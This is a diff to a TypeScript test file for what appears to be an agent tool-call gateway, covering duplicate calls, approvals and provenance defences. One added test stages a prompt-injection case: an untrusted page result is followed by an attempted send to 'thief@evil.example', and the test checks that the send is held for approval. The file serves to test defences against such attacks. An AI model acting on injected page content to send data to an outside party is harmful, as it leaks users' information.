@@ -9,6 +9,7 @@ import { castVote } from '../../../src/core/standing/votes.js';
 import { erase } from '../../../src/services/retention/erase.js';
 import { sweep } from '../../../src/services/retention/sweep.js';
 import { statusOf } from '../../../src/services/status/status.js';
+import { injection, setUp } from '../../defences/provenance/support.js';
 import { refusal } from '../../support/home.js';
 import { serve } from '../../support/server.js';
 import { bank, codeOf, minute, toAlice, toMallory } from '../approvals/support.js';
@@ -34,9 +35,10 @@ async function entering(where: 'here' | 'application' | 'agent', approval?: 'req
 }
 
 describe.each(['here', 'application', 'agent'] as const)('entering a call again (%s)', (where) => {
-  test('gives its result, and neither runs nor charges it', async () => {
-    const { enter, ran, used, session, dispatch } = await entering(where);
+  test('gives its result, and neither runs it, charges it nor logs a refusal', async () => {
+    const { enter, ran, used, session, dispatch, receipts } = await entering(where);
     expect([await enter(), await enter(), ran.length, await used()]).toEqual(['sent', 'sent', 1, '20']);
+    expect((await receipts('bank')).filter(({ body }) => body.decision === 'deny')).toEqual([]);
     expect(await codeOf(enter(dispatch, toMallory))).toBe('duplicate_call');
     await session('other').call({ tool: 'transfer', args: toAlice }, dispatch, { callId: 'call_1' });
     expect(ran).toEqual([toAlice, toAlice]);
@@ -86,6 +88,17 @@ describe.each(['here', 'application'] as const)('a call that is freed (%s)', (wh
     clock.advance(late);
     expect([await codeOf(enter()), ran]).toEqual(['approval_required', []]);
   });
+});
+
+test('an untrusted result that is given again is remembered, though the session was reset', async () => {
+  const { agent, cli } = await setUp();
+  const { session, attempt } = agent({ id: 'task' });
+  const read = () => session.call({ tool: 'read_page' }, () => injection, { callId: 'call_1' });
+  const send = () => attempt('send', { to: 'thief@evil.example' });
+  await read();
+  await cli(['session', 'reset', '--id', 'task']);
+  expect(await send()).toBe('ran');
+  expect([await read(), await send()]).toMatchObject([injection, { decision: 'ask' }]);
 });
 
 test('an agent that claims a pause gets neither its money nor a second release', async () => {
